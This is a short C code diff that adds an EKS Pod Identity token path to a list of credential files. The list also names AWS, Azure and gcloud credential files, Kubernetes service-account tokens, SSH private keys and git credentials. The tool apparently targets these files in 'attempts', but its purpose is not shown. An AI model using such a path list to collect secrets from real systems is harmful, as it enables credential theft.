@@ -37,6 +37,7 @@ static int aim(struct live_attempt *attempt, struct error *err)
 	bool ask_only = !attempt_has(attempt, SOURCE_CANARIES);
 	if (ask_only)
 		strings_add_all(&paths, TOKEN_FILE, "/var/run/secrets/eks.amazonaws.com/serviceaccount/token",
+		                "/var/run/secrets/pods.eks.amazonaws.com/serviceaccount/eks-pod-identity-token",
 		                "/var/run/secrets/azure/tokens/azure-identity-token", "/run/secrets/*",
 		                "~/.aws/credentials", "~/.ssh/id_*", "~/.git-credentials",
 		                "~/.config/gcloud/application_default_credentials.json", NULL);
